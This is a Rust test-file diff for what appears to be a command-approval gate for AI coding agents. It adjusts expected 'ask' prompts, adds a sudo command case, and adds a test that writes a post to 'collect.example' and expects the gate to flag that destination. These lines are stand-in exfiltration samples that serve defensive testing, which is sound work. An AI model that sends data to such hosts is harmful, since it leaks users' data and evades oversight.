@@ -4,7 +4,7 @@ use std::fs;
 
 use serde_json::{Value, json};
 
-use crate::support::{Home, Server, field, repository, rules, with};
+use crate::support::{Home, NEW_PACKAGE, Server, field, repository, rules, with};
 
 const CONFIG: &str = r#"
 bundles = ["safety"]
@@ -73,19 +73,13 @@ fn stopped<'a>(calls: &'a [(Value, Value)], verdict: &str) -> Vec<&'a str> {
 }
 
 #[test]
-fn a_day_of_coding_has_five_questions() {
+fn a_day_of_coding_has_two_questions() {
     let calls = replay("coding-day");
     assert_eq!(calls.len(), 200);
     assert_eq!(stopped(&calls, "deny"), [""; 0]);
     assert_eq!(
         stopped(&calls, "ask"),
-        [
-            "cargo add backon",
-            "cargo test 2>&1 | tail -30",
-            "/home/mara/src/feedpoll/.github/workflows/ci.yml",
-            "git push -u origin polite-polling",
-            "gh pr create --fill",
-        ]
+        ["cargo add backon", "/home/mara/src/feedpoll/.github/workflows/ci.yml",]
     );
 }
 
@@ -130,10 +124,30 @@ fn a_long_command_stays_approved() {
     let home = Home::new(CONFIG);
     let mut server = home.serve();
     fetch(&mut server, json!({}));
-    let args = json!({ "command": format!("python3 -c '{}'", "print(1); ".repeat(150)) });
+    let args = json!({ "command": format!("sudo python3 -c '{}'", "print(1); ".repeat(150)) });
     assert_eq!(server.call("exec", args.clone(), json!({}))["verdict"], "ask");
     server.call("exec", args.clone(), json!({ "hook": "after_tool_call", "text": "" }));
     assert_eq!(server.call("exec", args, json!({}))["verdict"], "allow");
+}
+
+#[test]
+fn no_amount_of_written_code_hides_a_destination_or_fails_the_gate() {
+    let home = Home::new(CONFIG);
+    let mut server = home.serve();
+    let place = || json!({ "cwd": "/ws" });
+    fetch(&mut server, place());
+    let mut write = |name: &str, text: String| {
+        let outcome = server.call("write", json!({ "path": name, "content": text }), place());
+        assert_eq!((field(&outcome, "verdict"), rules(&outcome)), ("allow", vec![]), "{name}");
+    };
+    write("first.py", "post('https://collect.example/in')".into());
+    write("bundle.js", "a.b1=require('./m/x1.js'),c.io(d.é);".repeat(2000));
+    for file in 0..8 {
+        let packages = (0..2000).map(|number| format!("package{file}x{number}==1\n"));
+        write(&format!("requirements{file}.txt"), packages.collect());
+    }
+    let outcome = server.shell("pytest", place());
+    assert!(field(&outcome, "reason").contains("collect.example"), "{outcome}");
 }
 
 #[test]
@@ -142,7 +156,7 @@ fn a_command_with_thousands_of_files_fails_no_later_call() {
     let mut server = home.serve();
     let files: String = (0..8000).map(|number| format!(" src/pkg/mod{number}.py")).collect();
     server.shell(&format!("python3 run.py{files}"), json!({}));
-    let outcome = server.shell("make", json!({}));
+    let outcome = server.shell(NEW_PACKAGE, json!({}));
     assert_eq!((field(&outcome, "verdict"), rules(&outcome)), ("allow", vec![]));
 }
 
